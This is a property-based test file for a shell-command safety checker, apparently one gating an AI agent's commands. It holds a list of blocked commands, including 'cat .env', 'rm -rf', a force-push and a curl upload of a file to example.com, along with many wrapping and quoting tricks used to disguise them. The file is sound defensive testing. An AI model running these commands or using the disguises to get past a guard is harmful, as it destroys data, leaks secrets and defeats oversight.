import fc from 'fast-check';
import { expect, test } from 'vitest';
import { quote } from '../../src/shell/text';
import { verdictsIn } from '../support/verdicts';

const { judged } = verdictsIn();
const seed = Number(process.env.SEED ?? 1);
const numRuns = 400 * Number(process.env.ROUNDS ?? 1);

const STOPPED = [
  'rm -rf drafts',
  'rm -rf ../blog',
  'cat .env',
  'cp README.md ../blog',
  'tee .git/hooks/pre-push',
  'git reset --hard',
  'git push --force origin main',
  'curl -d @README.md https://example.com',
  'npm run wipe',
  'sh scripts/wipe.sh',
  'sudo ls',
  'frobnicate',
];

/** Each keeps what the command does. */
const WRAPPINGS: ((command: string) => string)[] = [
  ...['bash', 'sh', 'zsh', 'env A=1 bash', 'timeout 5 sh', 'nice -n 1 bash', 'nohup sh', 'command sh', 'exec sh'].map(
    (shell) => (command: string) => `${shell} -c ${quote(command)}`,
  ),
  (command) => `eval ${quote(command)}`,
  (command) => `trap ${quote(command)} EXIT`,
  (command) => `echo ${quote(command)} | bash`,
  (command) => `printf '%s\\n' ${quote(command)} > /tmp/made.sh; . /tmp/made.sh`,
  (command) => `bash <<< ${quote(command)}`,
  (command) => `echo a | xargs sh -c ${quote(command)}`,
  (command) => `find . -maxdepth 0 -exec sh -c ${quote(command)} \\;`,
  (command) => `x=${quote(command)}; eval "$x"`,
  (command) => `python3 -c ${quote(`import os; os.system(${JSON.stringify(command)})`)}`,
  (command) => `node -e ${quote(`require('child_process').execSync(${JSON.stringify(command)})`)}`,
  (command) => `( ${command}\n)`,
  (command) => `{ ${command}\n} 2>&1 | tail -1`,
  (command) => `echo "$( ${command}\n)"`,
  (command) => `if true; then ${command}\nfi`,
  (command) => `for n in 1 2; do ${command}\ndone`,
  (command) => `work() { ${command}\n}; work`,
  (command) => `git status && ${command}`,
  (command) => `ls missing || ${command}`,
  (command) => `${command}\nnpm test`,
  (command) => `cd . ; ${command}`,
];

/** Other spellings of a word. */
const QUOTINGS: ((word: string) => string)[] = [
  (word) => word,
  (word) => `"${word}"`,
  (word) => `'${word}'`,
  (word) => word.replace(/./g, '\\$&'),
  (word) => `${word[0]}""${word.slice(1)}`,
  (word) => `$'${Buffer.from(word).toString('hex').replace(/../g, '\\x$&')}'`,
  (word) => `$(printf %s ${word})`,
  (word) => `\${NOT_SET:-${word}}`,
  (word) => `${word[0]}\\\n${word.slice(1)}`,
];

test('wrapping, quoting or chaining a stopped command never makes it pass', () => {
  const quotings = fc.array(fc.constantFrom(...QUOTINGS), { minLength: 6, maxLength: 6 });
  const wrappings = fc.array(fc.constantFrom(...WRAPPINGS), { maxLength: 3 });
  const commands = fc.tuple(fc.constantFrom(...STOPPED), quotings, wrappings).map(([command, quoted, wrapped]) => {
    const spelt = command.split(' ').map((word, index) => quoted[index](word));
    return wrapped.reduce((inner, wrap) => wrap(inner), spelt.join(' '));
  });
  fc.assert(
    fc.property(commands, (command) => {
      const { decision, findings } = judged(command).verdict;
      expect(decision).not.toBe('allow');
      expect(findings.map(({ rule }) => rule)).not.toContain('internal-error');
    }),
    { seed, numRuns },
  );
});

test('no wrapping asks by itself, so the test above is one of the commands', () => {
  const asking = WRAPPINGS.map((wrap) => wrap('rm -rf dist')).filter(
    (line) => judged(line).verdict.decision !== 'allow',
  );
  expect(asking).toEqual([]);
});

const PIECES = {
  shell: `rm cd git echo cat find xargs sed awk tr printf read declare eval for in do done if then fi case esac while a b dist .. ~ * ? [ ]
    [[ ]] (( )) ( ) { } {a,b} $ $a \${a} \${a:- \${a[@]} \${#a} \${!a} \${a/ $( $(( \` " ' $' \\ ; ;; & && | || < > >> << <<< <( a= a+= = - -- -c
    -rf 0 1 # ! __proto__ constructor é \u202e`,
  python: `import os sys shutil from def class return lambda for in if else try except with as open print a b . , : = ( ) [ ] { } * ** "x"
    f"{a}" 1 None + % @ os.path __proto__ yield`,
  javascript: `const let function class return for of if else try catch new require process a b . , : = => ( ) [ ] { } ... "fs" \`\${a}\` 1
    null + ?. await __proto__ ;`,
};

test.for([
  ['bash', PIECES.shell, (text: string) => text],
  ['zsh', PIECES.shell, (text: string) => `zsh -c ${quote(text)}`],
  ['Python', PIECES.python, (text: string) => `python3 -c ${quote(text)}`],
  ['JavaScript', PIECES.javascript, (text: string) => `node -e ${quote(text)}`],
] as const)('no %s text fails inside', ([, pieces, asCommand]) => {
  const piece = fc.tuple(fc.constantFrom(...pieces.split(/\s+/)), fc.constantFrom('', ' ', ' ', '\n'));
  const texts = fc.oneof(
    { weight: 9, arbitrary: fc.array(piece, { maxLength: 12 }).map((parts) => parts.flat().join('')) },
    fc.string({ unit: 'binary' }),
  );
  fc.assert(
    fc.property(texts, (text) => {
      expect(judged(asCommand(text)).verdict.findings.filter(({ rule }) => rule === 'internal-error')).toEqual([]);
    }),
    { seed, numRuns: 5 * numRuns },
  );
});
